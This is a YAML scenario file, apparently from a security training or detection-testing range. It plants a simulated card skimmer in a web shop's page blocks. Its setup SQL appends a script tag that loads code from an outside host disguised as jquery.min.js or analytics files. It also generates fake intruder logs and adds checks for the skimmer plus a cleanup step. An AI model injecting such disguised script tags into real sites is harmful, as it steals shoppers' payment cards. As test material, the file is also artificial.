title: card skimmer in the shop's page blocks
technique: T1056.003
pattern: web
needs: shop
variables:
  address: '{{ new_address() }}'
  blocks: '{{ pick(["payment", "head", "footer", "banner"]) }} {{ pick(["", "", "footer", "returns", "welcome"]) }}'
  tag: <script src="//{{ address }}/{{ pick(["jquery.min.js", "gtm.js", "cdn/card.js", "v2/analytics.js"]) }}" async></script>
finding: '{{ address }}'
setup: |
  {{ sql }} <<'SQL'
  UPDATE blocks SET html = html || '{{ tag }}' WHERE name = ANY (ARRAY{{ blocks.split() }});
  SQL
logs:
  '{{ service_log }}': |
    {{ intruder }} - - [ACCESS_TIME] "POST {{ stager }} HTTP/1.1" 200 {{ number(20, 90) }} "-" "{{ tool }}"
    {{ intruder }} - - [ACCESS_TIME] "GET /checkout.php?product=1 HTTP/1.1" 200 {{ number(480, 520) }} "-" "{{ browser }}"
sights:
  request: '{{ intruder }}'
survey: '{{ psql }} -Atc "SELECT * FROM blocks"'
shows: '{{ address }}'
mentions: ['*{{ address }}/*', 'blocks*', '{{ data }}/public{{ stager }}']
doors:
  - name: no page loads the skimmer
    attempts:
      - says: find the skimmer on the checkout page
        client: http
        send: GET /checkout.php?product=1
        expect: '<script[^<>]{0,300}{{ address | regex }}'
      - {says: find the skimmer on the front page, client: http, send: GET /, expect: '<script[^<>]{0,300}{{ address | regex }}'}
      - says: find the skimmer on a product's page
        client: http
        send: GET /product.php?product=1
        expect: '<script[^<>]{0,300}{{ address | regex }}'
close: '{{ psql }} -c {{ ("UPDATE blocks SET html = replace(html, $$" ~ tag ~ "$$, $$$$)") | quote }}'
